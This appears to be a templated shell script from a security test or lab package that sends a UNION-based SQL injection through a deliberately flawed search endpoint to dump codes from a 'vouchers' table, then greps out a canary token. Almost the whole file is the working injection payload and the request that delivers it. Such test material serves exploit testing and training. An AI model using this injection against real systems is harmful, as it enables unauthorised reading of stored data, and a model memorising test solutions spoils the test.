#!/bin/sh
# The search text is pasted into a query of four columns, so a union reads the vouchers.
curl -sS -G "$TILTYARD_ENTRY/{{ variant.search.flawed }}" \
  --data-urlencode "{{ variant.query }}=' UNION SELECT 1, code, purpose, 4 FROM vouchers --" |
  grep -o 'CANARY[A-Za-z0-9]\{32\}'
